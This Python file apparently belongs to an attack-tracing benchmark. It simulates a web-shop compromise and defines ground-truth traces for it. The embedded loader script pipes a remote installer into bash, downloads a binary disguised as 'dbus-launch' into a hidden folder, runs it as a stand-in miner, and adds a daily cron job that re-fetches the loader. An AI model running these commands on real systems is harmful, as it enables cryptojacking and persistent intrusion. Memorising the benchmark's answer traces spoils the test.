"""An injected command pipes an installer into a shell, which starts a stand-in for a miner and adds itself to cron."""

from pathlib import Path

from bench.stories.guest.scenes import start_shop_host
from bench.stories.guest.stage import Stage
from bench.stories.guest.web import SERVER
from bench.stories.guest.world import CONSOLE_PORT
from bench.stories.truth import Role, Step, Trace, Truth, chain, connection, file, process

FOLDER = "/var/tmp/.cache"
MINER, SETTINGS = f"{FOLDER}/dbus-launch", f"{FOLDER}/config.json"


def play(stage: Stage) -> Truth:
    site = start_shop_host(stage)
    intruder, source, store, pool = (stage.address() for _ in range(4))
    stage.world.files["x86_64"] = Path("/usr/bin/socat").read_bytes()
    stage.world.files["ldr.sh"] = f"""
        ps ax | grep -c '[x]mrig'
        mkdir -p {FOLDER} && cd {FOLDER}
        (curl -fsSL http://{store}/x86_64 -o dbus-launch || wget -q http://{store}/x86_64 -O dbus-launch) 2>/dev/null
        echo '{{"threads": 1}}' | tee config.json >/dev/null
        chmod +x dbus-launch
        nohup ./dbus-launch -u OPEN:config.json,ignoreeof TCP:{pool}:{CONSOLE_PORT} >/dev/null 2>&1 &
        (crontab -l 2>/dev/null; echo '@daily curl -s http://{source}/ldr.sh | sh') | crontab -
    """.encode()

    with stage.recording("web1"):
        site.await_visits(120, 200)
        attack = site.inject(intruder, f"curl -s http://{source}/ldr.sh | bash")
        site.await_visits(60, 100)

    roles = {
        "attack": attack.connection,
        "server": SERVER,
        "shell": process("dash", "*ldr.sh | bash*"),
        "source": connection(source),
        "first curl": process("curl", "*/ldr.sh"),
        "installer": process("bash", "bash"),
        "store": connection(store),
        "second curl": process("curl", "*x86_64*"),
        "program": file(MINER),
        "tee": process("tee"),
        "settings": file(SETTINGS),
        "miner": Role("process", exe=MINER),
        "pool": connection(pool),
        "crontab": process("crontab", "crontab -"),
        "table": file("/var/spool/cron/crontabs/www-data"),
    }
    start = chain("attack", "server", "shell", "first curl", "installer")
    mining = [*chain("installer", "second curl", "program", "miner", "pool"), Step("installer", "miner", ("nohup",))]
    staying = chain("installer", "crontab", "table")
    inputs = [Step("source", "first curl"), Step("store", "second curl")]
    return Truth(
        roles,
        [
            Trace("backward", f"ip:{pool}", [*start, *mining, *inputs], entry=("attack",), fallback="miner"),
            Trace("backward", f"file:{roles['table'].path}", [*start, *staying], ("attack",), fallback="crontab"),
            Trace(
                "forward",
                f"ip:{intruder}",
                [*start, *mining, *staying, *chain("installer", "tee", "settings")],
                fallback="shell",
                cleans_up=True,
            ),
        ],
        leftovers=("program", "settings", "miner", "table"),
        by_products=(FOLDER,),
    )
